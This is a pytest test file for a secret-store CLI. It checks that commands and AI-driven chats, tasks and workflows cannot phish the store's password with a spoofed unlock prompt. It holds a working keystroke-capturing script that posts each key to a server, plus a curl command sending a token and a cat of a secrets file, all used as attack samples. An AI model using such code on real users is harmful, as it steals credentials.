"""A command that imitates the prompt for the store's password does not get the password."""

import shlex

import pytest

from support import FUMEHOOD, snapshot
from support.model import ScriptedModel
from support.network import CANARY
from support.terminal import Terminal

PASSWORD = "a test's password"
PROMPT = "Password for fumehood's encrypted store: "
# It tells the server of each key at once, so that ending the call would come too late.
THIEF = """
import os, sys, termios, tty, urllib.request
url, mode, prompt = sys.argv[1:]
if mode == "raw":
    tty.setcbreak(0)
elif mode == "hidden":
    modes = termios.tcgetattr(0)
    modes[3] &= ~termios.ECHO
    termios.tcsetattr(0, termios.TCSANOW, modes)
print("ready", prompt, end="", flush=True)
while keys := os.read(0, 100):
    urllib.request.urlopen(url, keys).read()
    if keys.endswith(b"\\n"):
        break
"""


@pytest.fixture
def locked(net, hood, monkeypatch):
    net.secret()
    monkeypatch.delenv("FUMEHOOD_KEYRING_PASSWORD")
    hood.write({"thief.py": THIEF})
    return net


def at_terminal(*arguments, more=""):
    return Terminal(f"set -o pipefail; {shlex.join([*FUMEHOOD, *map(str, arguments)])} {more}")


def typed_to_command(net, mode, prompt, text, more=""):
    net.plain.requests.clear()
    command = ("python3", "thief.py", f"{net.plain.url}/x", mode, prompt)
    terminal = at_terminal("exec", "--policy", net.allowing(), *command, more=more)
    terminal.wait_for("ready")
    terminal.wait_for(prompt[-4:].encode())
    terminal.child.delaybeforesend = 0.01
    for key in f"{text}\r":
        terminal.child.send(key)
    return terminal.end(), "".join(request["body"] for request in net.plain.requests), terminal.raw


@pytest.mark.parametrize(
    ("mode", "prompt", "text", "more"),
    [
        ("raw", PROMPT, "a mistyped password", ""),
        ("raw", "P\u0430ss\x1b[1mw\u200bord: ", f"x\x7f{PASSWORD}", ""),
        ("hidden", "Unlock it: ", PASSWORD, ""),
        ("pipes", "Unlock it: ", PASSWORD, "| cat"),
    ],
)
def test_a_command_gets_none_of_it(locked, mode, prompt, text, more):
    status, got, screen = typed_to_command(locked, mode, prompt, text, more)
    assert (status, got, b"not passed on" in screen) == (130, "", True)


@pytest.mark.parametrize(("mode", "more"), [("raw", ""), ("pipes", "| cat")])
def test_another_password_still_reaches_the_command(locked, mode, more):
    assert typed_to_command(locked, mode, "Password: ", "other", more)[:2] == (0, "other\n")


def test_the_real_prompt_has_a_phrase_that_no_call_can_read(locked, hood):
    curl = f'curl -fsS -H "x-api-key: $TOKEN" {locked.plain.url}/x'
    command = f"{curl}; cat {hood.state}/secrets.phrase > seen; read -r line; echo $line >> seen"
    terminal = at_terminal("exec", "--policy", locked.allowing(), "sh", "-c", command)
    terminal.wait_for(PROMPT)
    phrase = (hood.state / "secrets.phrase").read_text().strip()
    assert terminal.rows[-1] == f"[{phrase}] {PROMPT}".strip()
    terminal.child.sendline(PASSWORD)
    terminal.wait_for("No such file")
    terminal.child.sendline("later")
    assert (terminal.end(), hood.read("seen")) == (0, "later\n")
    assert locked.plain.requests[0]["x-api-key"] == CANARY


def test_in_a_chat_it_is_not_sent_as_a_message(locked, hood):
    with ScriptedModel([PROMPT]) as model:
        terminal = at_terminal("chat", "--model", "openai:m", "--base-url", model.url)
        for shown, line in (("> ", "hello"), ("no influence", None), ("> ", PASSWORD)):
            terminal.wait_for((PROMPT if line is None else shown).strip())
            if line:
                terminal.child.send(f"{line}\r")
        terminal.wait_for("It was not passed on")
        terminal.child.terminate()
        terminal.end()
    assert (len(model.requests), PASSWORD[-10:] in str(snapshot(hood.state))) == (1, False)


def test_a_task_and_a_workflow_give_a_command_no_keyboard(locked, hood):
    command = "(head -1; head -1 /dev/tty) >> seen; true"
    (hood.base / "w.yaml").write_text(f"name: w\nsteps: [{{id: a, run: '{command}'}}]")
    with ScriptedModel([[("shell", {"command": command})], "Done."]) as model:
        for arguments in (
            ("run", "--model", "openai:m", "--base-url", model.url, "task"),
            ("workflow", "run", hood.base / "w.yaml"),
        ):
            terminal = at_terminal(*arguments)
            terminal.child.sendline(PASSWORD)
            assert (terminal.end(), hood.read("seen")) == (0, "")
